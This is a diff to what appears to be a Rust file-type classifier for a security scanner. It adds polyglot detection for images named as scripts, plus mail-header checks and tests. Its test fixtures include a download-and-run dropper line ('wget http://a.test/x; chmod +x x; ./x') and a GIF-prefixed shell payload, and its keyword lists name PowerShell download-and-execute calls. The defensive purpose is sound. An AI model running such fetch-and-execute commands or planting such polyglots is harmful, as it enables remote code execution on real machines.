@@ -30,7 +30,7 @@ const ACTIVE_TEXT: [(&str, &[&str], &[&str]); 12] = [
     ("php", &["php", "phtml"], &["<?php"]),
     ("svg", &["svg"], &["<svg"]),
     ("html", &["html", "htm", "xhtml", "hta", "mht"], &["<!doctype html", "<html", "<script"]),
-    ("mail", &["eml", "mbox"], &["mime-version:", "received: from", "message-id: <", "return-path:", "from: "]),
+    ("mail", &["eml", "mbox"], &["mime-version: ", "received: from ", "message-id: <", "return-path: <"]),
     ("powershell", &["ps1", "psm1"], &["write-host ", "invoke-expression", "invoke-webrequest", "iex(", "iex ("]),
     ("batch", &["bat", "cmd"], &["@echo off"]),
     ("vbscript", &["vbs", "vbe", "wsf"], &["wscript.", "on error resume next"]),
@@ -96,12 +96,17 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
     if let Some(script) = language::from_shebang(text) {
         return script;
     }
-    if let Some(known) = by_magic(bytes, is_text) {
+    let is_named = |(_, extensions, _): &&(&str, &[&str], &[&str])| extensions.contains(&extension.as_str());
+    // An interpreter that is given an image skips what it cannot read, and runs what is appended.
+    let is_named_to_act =
+        language::is_script_extension(&extension) || ACTIVE_TEXT.iter().any(|active| is_named(&active));
+    if let Some(known) =
+        by_magic(bytes, is_text).filter(|known| known.treatment != Treatment::Examine || !is_named_to_act)
+    {
         return known;
     }
     let script =
         if begins_as_text && (is_text || text.contains('\n')) { language::guess(text, &extension) } else { None };
-    let is_named = |(_, extensions, _): &&(&str, &[&str], &[&str])| extensions.contains(&extension.as_str());
     let lines: Vec<_> = text.lines().take(40).map(|line| line.trim_start().to_lowercase()).collect();
     let is_marked = |(_, _, marks): &&(&str, &[&str], &[&str])| {
         marks.iter().any(|mark| {
@@ -112,9 +117,20 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
     match (active.or_else(|| ACTIVE_TEXT.iter().find(is_marked).filter(|_| script.is_none() && is_text)), script) {
         (Some((kind, ..)), _) => FileType::unsupported(kind, &format!("{kind} text")),
         (None, Some(script)) => script,
+        (None, None) if is_named_to_act => {
+            FileType::unsupported("data", &format!("binary data under the name of a .{extension} script"))
+        }
+        (None, None) if is_text && has_mail_headers(&lines) => FileType::unsupported("mail", "mail text"),
         (None, None) if is_text => FileType::new("text", "plain text", Treatment::Examine),
         (None, None) => FileType::new("data", "data of no known format", Treatment::Examine),
     }
+}
+
+/// The lines are in lower case.
+fn has_mail_headers(lines: &[String]) -> bool {
+    let head = || lines.iter().take_while(|line| !line.is_empty());
+    head().any(|line| line.starts_with("from:") && line.contains('@'))
+        && head().any(|line| line.starts_with("content-type:"))
 }
 
 fn by_magic(bytes: &[u8], is_text: bool) -> Option<FileType> {
@@ -150,6 +166,7 @@ mod tests {
         for (content, expected) in [
             ("echo hello", "shell"),
             ("id\n", "shell"),
+            ("# \"\"\"\nid;whoami\n", "shell"),
             ("X=1\nY=$(uname -a)\n", "shell"),
             ("cd /tmp || cd /var/run; wget http://a.test/x; chmod +x x; ./x\n", "shell"),
             ("cat > /tmp/note <<END\nDear reader,\nthis is prose.\nAnd more.\nAnd more still.\nEND\n", "shell"),
@@ -182,6 +199,8 @@ mod tests {
             "find the time to read this\n",
             "import duties rose last year.\n",
             "id,name,date\n1,cat,2020\n",
+            "id;name;age\n1;cat;3\n",
+            "From: Sam\nTo: Kim\n\nLunch?\n",
             "{\"echo\": 1}\n",
             "KEY=value\nOTHER=2\n",
             "MZ are the initials here\n",
@@ -199,6 +218,7 @@ mod tests {
             (b"%PDF-1.4\n", "a"),
             (b"<?php echo 1;", "a"),
             (b"x()", "a.js"),
+            (b"GIF89a\x01\0\x01\0\nid\n", "a.sh"),
         ] {
             assert!(
                 matches!(identify(content, name).treatment, Treatment::Gap(GapCode::Unsupported, _)),
